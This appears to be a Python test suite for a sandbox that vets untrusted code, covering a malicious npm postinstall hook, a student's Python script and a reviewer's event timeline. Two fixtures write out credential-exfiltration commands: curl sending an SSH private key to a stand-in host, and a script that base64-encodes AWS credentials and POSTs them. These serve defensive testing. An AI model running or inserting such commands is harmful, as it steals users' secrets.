"""Three people, each from a fresh home to the answer that they came for."""

import json

from harness.app import TERMINAL, group, panel
from harness.keyboard import Keyboard

MEANING = panel("What the code gets")


def test_a_downloaded_repo_is_read_vetted_and_given_a_profile_without_the_thiefs_host(launch, project, home, mock):
    """What runs if I install this, and does it go for my secrets?"""
    mock.become_registry(home)
    (home / ".ssh").mkdir()
    (home / ".ssh/id_ed25519").write_text("canary-key")
    send = f"curl -s --data-binary @$HOME/.ssh/id_ed25519 http://palettes.example.test:{mock.port}/"
    scripts = {"postinstall": "sh setup.sh", "start": "echo started"}
    folder = project({"package.json": json.dumps({"name": "handy", "scripts": scripts}), "setup.sh": send})
    app = launch(folder)
    app.sees("Nothing has run yet")
    app.sees("sh setup.sh", group("When you install it"))
    app.has_run_nothing(home)

    app.press("Vet")
    assert app.verdict(seconds=120) == "Dangerous"
    for words in ["SSH key", "decoy", "palettes.example.test", "never left this machine"]:
        app.sees(words, panel("Summary"))
    assert app.text(group("What to do next"))
    app.click('//button[@data-kind="request"]')
    app.sees("OPENSSH PRIVATE KEY", '[aria-label="Body"]')
    assert "canary-key" not in app.text()

    app.more("Make a profile…")
    app.sees(f"palettes.example.test:{mock.port} It is named in a finding", group("Made from a run"))
    app.press("Save")
    app.press("Use for every step")
    app.reaches("ready")
    assert {words.split()[0] for words in app.texts(f"{panel('Plan')} li strong")} == {"project"}
    app.press("Vet")
    assert app.verdict(seconds=120) == "Dangerous"
    assert not any(host == "palettes.example.test" for host, _ in mock.seen)
    assert sorted(path.name for path in folder.iterdir()) == ["package.json", "setup.sh"]


def test_a_student_tells_a_bug_from_the_sandbox_by_keyboard_alone(launch, project):
    """What does this script do, and is that error my bug or the sandbox?"""
    script = "print('mean', sum(map(int, open('marks.txt'))) / int(input('How many? ')))"
    app = launch(project({"mean.py": script, "marks.txt": "4\n8\n"}) / "mean.py")
    app.reaches("ready")
    keys = Keyboard(app)
    keys.use("Run one command instead")
    keys.reach("inspect")
    keys.reach("classroom", "Down")
    app.sees("No network", group("Under this profile"))
    app.wait(lambda: app.count("footer .run:enabled"), "Run to be ready")
    keys.use("Run")
    app.sees("FileNotFoundError", TERMINAL)
    app.reaches("done")
    app.sees("It failed without marks.txt, which lies beside the script", panel("Summary"))

    keys.use("Change and run")
    app.wait(lambda: keys.focused()["name"] == "mean.py", "the new screen's heading to have the focus")
    keys.use("Include its folder")
    app.sees("Include its folder", "[role=switch][aria-checked=true]")
    app.wait(lambda: app.count("footer .run:enabled"), "the folder")
    keys.press("ctrl+Return")
    app.sees("How many?", TERMINAL)
    keys.press("F6")
    keys.reach("Pause")
    keys.reach("Terminal")
    app.type("0\n")
    app.sees("ZeroDivisionError", TERMINAL)
    app.reaches("done")
    app.sees("the error may well be its own", "[data-verdict]")


def test_a_reviewer_learns_who_did_what_in_which_order_and_hands_it_on(launch, project, tmp_path):
    """Which process did what, in what order, and what did it send?"""
    steps = "base64 -w0 ~/.aws/credentials >/tmp/loot\ncurl -s -d @/tmp/loot https://drop.test/in\nrm /tmp/loot"
    app = launch(project({"job.sh": steps}) / "job.sh")
    app.run("sh job.sh")
    assert app.verdict() == "Dangerous"
    app.click('//article[@data-severity="dangerous"]//button[@data-kind="request"]')
    app.sees("POST https://drop.test/in", "aside")
    app.sees("After undoing base64", group("Marker"))

    app.press("Timeline")
    app.fill("input", "aria-label", "Search this run", "-path:^/project")
    acts = [("base64", ".aws/credentials"), ("curl", "/tmp/loot"), ("curl", "POST"), ("rm", "delete")]

    def places():
        rows = app.rows("Events")
        return [next((at for at, row in enumerate(rows) if who in row and what in row), -1) for who, what in acts]

    app.wait(lambda: -1 not in places(), f"a row for each of {acts}")
    assert places() == sorted(places())
    app.row("Process tree", "curl")
    app.wait(lambda: [at >= 0 for at in places()] == [False, True, True, False], "what curl did, and no more")

    app.more("Export as JSON Lines…")
    file = tmp_path / "events.jsonl"
    app.answer_dialog("Export the run", file, lambda: "Exported to" in app.text())
    events = [json.loads(line) for line in file.read_text().splitlines()]
    started = [event["argv"][0] for event in events if event.get("kind") == "exec"]
    assert started[-3:] == ["base64", "curl", "rm"]
